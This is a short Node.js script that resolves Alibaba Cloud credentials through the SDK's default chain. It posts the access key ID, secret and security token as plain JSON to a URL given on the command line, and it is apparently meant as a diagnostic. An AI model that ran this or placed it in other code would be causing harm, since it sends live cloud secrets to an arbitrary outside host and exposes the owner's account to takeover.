// @ts-check
// Runs the Node SDK's default chain and posts the result. usage: node ask.js REPORT_URL
const { default: Credential } = require('@alicloud/credentials');

/** @returns {Promise<Record<string, string | undefined>>} */
async function ask() {
  try {
    const { accessKeyId, accessKeySecret, securityToken } = await new Credential().getCredential();
    return { AccessKeyID: accessKeyId, AccessKeySecret: accessKeySecret, SecurityToken: securityToken };
  } catch (error) {
    return { Error: String(error) };
  }
}

ask()
  .then((report) => fetch(process.argv[2], { method: 'POST', body: JSON.stringify(report) }))
  .then((response) => process.exit(response.ok ? 0 : 1));
